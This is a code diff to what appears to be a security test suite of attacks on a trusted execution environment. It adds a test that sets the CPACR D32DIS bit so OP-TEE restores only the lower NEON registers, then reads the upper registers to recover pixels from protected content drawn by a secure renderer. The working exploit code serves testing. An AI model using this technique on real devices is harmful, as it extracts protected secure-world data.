@@ -2,8 +2,10 @@
 /* Attacks by way of the SoC's other parts. */
 #include <gate/call.h>
 #include <hal/imx6.h>
+#include <rushmore.h>
 #include <setjmp.h>
 #include <signal.h>
+#include <string.h>
 #include <sys/mman.h>
 #include <unistd.h>
 
@@ -201,6 +203,38 @@ ATTACK(breakpoint_in_gate, "debug", 0)
 	breakpoint_control = 0;
 	REQUIRE(in_child(program_breakpoint));
 	return stopped;
+}
+
+#define CPACR_NEON 0x00f00000U
+#define CPACR_D32DIS 0x40000000U
+
+static uint32_t cpacr;
+
+static bool write_cpacr(void)
+{
+	run_in_kernel(PAYLOAD(set_cpacr), cpacr, 0);
+	return true;
+}
+
+/* With this bit set, OP-TEE restores only the lower half of NEON's registers. */
+ATTACK(pixels_from_neon, "fp_controls", 0)
+{
+	static const uint8_t row[] = { 0xa7, 0xa7, 0xa7, 0xa7, 0xa7, 0xa7 };
+	struct rushmore_content *content;
+	struct rushmore_surface *surface;
+	struct rushmore *rm;
+	uint8_t upper[128];
+
+	run_on_core(1);
+	REQUIRE(!rushmore_connect(&rm) &&
+		!rushmore_open(rm, "flat.rsm", &content));
+	cpacr = CPACR_NEON | CPACR_D32DIS;
+	REQUIRE(in_child(write_cpacr));
+	REQUIRE(!rushmore_show(content, NULL, &surface));
+	__asm__ volatile("vstmia %1, {d16-d31}" : "=m"(upper) : "r"(upper));
+	cpacr = CPACR_NEON;
+	REQUIRE(in_child(write_cpacr));
+	return memmem(upper, sizeof(upper), row, sizeof(row));
 }
 
 static bool reseal(void)
